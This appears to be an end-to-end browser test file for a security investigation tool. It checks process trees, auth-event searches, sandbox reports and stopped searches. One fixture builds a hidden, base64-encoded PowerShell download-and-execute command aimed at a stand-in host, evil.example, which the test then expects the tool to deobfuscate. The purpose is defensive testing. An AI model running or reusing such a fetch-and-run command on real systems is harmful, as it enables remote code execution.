import { readFile } from 'node:fs/promises';
import { test } from 'vitest';
import { startProcessSearch } from '../../api/investigate/processes';
import { addFault } from '../../api/lab/faults';
import {
  creation,
  program,
  sysmon,
  sysmonGuid,
  toJsonLines,
} from '../../server/imports/test-recording';
import { expect, expectAccessible, sharedBrowser } from '../kit/browser/browser';
import { sharedServer } from '../kit/browser/built-server';
import { button, runQuery } from '../kit/browser/steps';

const server = sharedServer();
const openPage = sharedBrowser(server);

const POWERSHELL_HASH = 'c'.repeat(64);

const link = (page, name) => page.getByRole('link', { name, exact: true });
const tab = (page, name) => page.getByRole('tab', { name, exact: true }).first();
const openFirstRow = (page) => page.locator('tbody td').first().click();

async function closeDialog(page) {
  await expectAccessible(page);
  await button(page.getByRole('dialog'), 'Close').click();
}

/** An encoded PowerShell that looks a name up, and starts a tool that runs `timeout.exe` four times. */
function intrusion() {
  const [powershell, tool] = [program('powershell.exe', 3000, 0), program('tool.exe', 3004, 5)];
  const childOf = (parent) => ({
    ParentProcessGuid: sysmonGuid(parent),
    ParentProcessId: String(parent.pid),
    ParentImage: parent.image,
  });
  const script =
    "I`EX (New-Object Net.WebClient).('Download'+'String')('https://evil.'+'example/a')";
  return [
    creation(
      powershell,
      `powershell -w hidden -ec ${Buffer.from(script, 'utf16le').toString('base64')}`,
      { Hashes: `SHA256=${POWERSHELL_HASH}`, Company: 'Example Shells' },
    ),
    sysmon(22, 1, powershell, { QueryName: 'evil.example' }),
    creation(tool, 'tool.exe', childOf(powershell)),
    ...[1, 2, 3, 4].map((n) =>
      creation(program('timeout.exe', 3100 + n * 4, 10 * n), 'timeout 5', childOf(tool)),
    ),
  ];
}

test("an imported file leads to a search, the tree, a decoded command and the binary's page", async () => {
  const page = await openPage('analyst');
  await page.goto('/imports');
  await page
    .locator('input[type=file]')
    .first()
    .setInputFiles({
      name: 'lab.jsonl',
      mimeType: 'text/plain',
      buffer: Buffer.from(toJsonLines(intrusion())),
    });
  await page.getByRole('link', { name: /^Investigate this/ }).click();
  await runQuery(page, 'netconn_domain:evil.example');
  await expect(page.getByText('1 process found')).toBeVisible();
  await openFirstRow(page);
  await tab(page, 'Record').click();
  await expect(page.getByRole('tabpanel')).toContainText('lab.jsonl');
  await link(page, 'Analyse process').click();

  const tree = page.getByRole('group', { name: 'Process tree' });
  await expect(button(tree, /^cmd\.exe/)).toBeVisible();
  await button(tree, 'Show 4 more children of tool.exe').click();
  await button(tree, /4 alike/).click();
  await expect(button(tree, /^timeout\.exe/)).toHaveCount(4);
  await page.getByRole('checkbox', { name: 'Network' }).check();
  await expect(page.locator('tbody tr')).toHaveText([/DNS query.*evil\.example/]);
  await expectAccessible(page);
  await tab(page, 'Observations').click();
  await expect(link(page, 'PowerShell hid its window')).toBeVisible();

  await button(page, 'Deobfuscate').click();
  await expect(page.getByRole('dialog')).toContainText(
    "IEX (New-Object Net.WebClient).DownloadString('https://evil.example/a')",
  );
  await expect(page.getByRole('group', { name: 'Strings' })).toContainText(
    'https://evil.example/a',
  );
  await closeDialog(page);

  await link(page, POWERSHELL_HASH).click();
  await expect(page.getByText('Example Shells')).toBeVisible();
  await expect(page.getByText('Its records say nothing of a signature.')).toBeVisible();
  await expect(page.getByText('None was reported')).toBeVisible();
  await expect(button(page, /Download|Request analysis/)).toHaveCount(0);
  await expectAccessible(page);
});

test('logons are grouped, narrowed, saved and exported', async () => {
  const page = await openPage('analyst');
  await page.goto('/investigate');
  await tab(page, 'Auth events').click();
  await button(page, 'Field guide').click();
  await page.getByLabel('Find a field').fill('wrong password');
  await expectAccessible(page);
  await button(page, 'auth_failure_sub_status').click();
  await expect(page.getByRole('combobox', { name: 'Search auth events' })).toHaveValue(
    'auth_failure_sub_status:*',
  );

  await button(page, 'Group by').click();
  await page.getByRole('menuitemcheckbox', { name: 'Account', exact: true }).click();
  await page.keyboard.press('Escape');
  await expect(page.locator('tbody tr').first()).toContainText('svc.backup');
  await button(page, 'Save search').click();
  await page.getByLabel('Name').fill('Guessed accounts');
  await button(page.getByRole('dialog'), 'Save search').click();
  await expect(page.getByText('Saved “Guessed accounts”.')).toBeVisible();

  await openFirstRow(page);
  await expect(page.getByText('48 auth events found')).toBeVisible();
  const cell = page.locator('tbody td', { hasText: 'app-003' }).first();
  await cell.hover();
  await button(cell, 'Exclude this').click();
  await expect(page.getByText('24 auth events found')).toBeVisible();

  const histogram = page.getByRole('slider');
  const { width } = await histogram.boundingBox();
  await histogram.dragTo(histogram, {
    sourcePosition: { x: width * 0.8, y: 20 },
    targetPosition: { x: width - 1, y: 20 },
  });
  await expect(page).toHaveURL(/s\[startTime\]/);
  await expect(page.getByText('24 auth events found')).toBeVisible();

  await openFirstRow(page);
  await expect(page.getByRole('tabpanel')).toContainText('The password was wrong');
  await expectAccessible(page);
  const [download] = await Promise.all([
    page.waitForEvent('download'),
    button(page, 'Export').click(),
  ]);
  expect((await readFile(await download.path(), 'utf8')).match(/LOGON_FAILED/g)).toHaveLength(24);

  await button(page, 'Searches').click();
  await expect(link(page, 'auth_failure_sub_status:*')).toBeVisible();
  await link(page, 'Guessed accounts').click();
  await expect(button(page, 'Grouped by account')).toBeVisible();
  await button(page, 'Searches').click();
  await button(page, 'Delete').click();
  await button(page.getByRole('dialog', { name: /^Delete/ }), 'Delete').click();
  await expect(page.getByText('You have not saved a search yet.')).toBeVisible();
});

test('an unsigned file is sent to the sandbox, and its alert is triaged', async () => {
  const page = await openPage('admin', { colorScheme: 'dark' });
  await page.goto('/investigate?s[resultType]=binaries&s[query]=syncsvc.exe');
  await openFirstRow(page);
  await tab(page, 'Devices').click();
  await expect(link(page, 'fin-001').first()).toBeVisible();
  await link(page, 'Open binary page').click();

  await button(page, 'First seen signature').click();
  await expect(page.getByRole('dialog')).toContainText('Not signed');
  await closeDialog(page);
  await button(page, 'Request analysis').click();
  await button(page.getByRole('dialog'), 'Request analysis').click();
  await button(page, 'Report').click();
  await expect(page.getByRole('dialog')).toContainText(/Malicious.*Adds itself to start-up/);
  await closeDialog(page);
  await button(page, 'Download').click();
  const [download] = await Promise.all([
    page.waitForEvent('download'),
    button(page.getByRole('dialog'), 'Download').click(),
  ]);
  expect(download.suggestedFilename()).toMatch(/^[\da-f]{64}\.zip$/);

  await page.getByRole('list', { name: 'Alerts' }).getByRole('link').first().click();
  await expect(
    button(page.getByRole('group', { name: 'Process tree' }), /syncsvc\.exe \d/),
  ).toHaveAttribute('aria-pressed', 'true');
  await expectAccessible(page);
  const chosen = page.getByRole('region', { name: 'Chosen process' });
  await expect(button(chosen, 'Device actions')).toBeVisible();
  await button(chosen, 'Request upload').click();
  await expect(page.getByRole('dialog')).toContainText(/fin-001/i);
  await button(page.getByRole('dialog'), 'Cancel').click();
  await link(page, 'syncsvc.exe connected with cdn.invoices.example').click();
  await expect(page.getByRole('complementary', { name: 'Observation details' })).toContainText(
    '203.0.113.66:443',
  );

  await page.goto('/binary/not-a-hash');
  await expect(page.getByText('This is not a SHA-256 hash')).toBeVisible();
});

test('rows are shown while a search runs, and stay when it is stopped', async () => {
  const body = { kind: 'JOB_PARTIAL', path: startProcessSearch.path, count: 1 };
  await server.api().call(addFault, { body });
  const page = await openPage('analyst');
  await page.goto('/investigate');
  await expect(page.getByText('so far')).toBeVisible();
  await expect(page.locator('tbody tr').first()).toBeVisible();

  await button(page, 'Stop search').click();
  await expect(page.getByText('The search was stopped')).toBeVisible();
  await expect(page.locator('tbody tr').first()).toBeVisible();
  await button(page, 'Search again').click();
  await expect(page.getByText(/^[\d,]+ available$/)).toBeVisible();
});
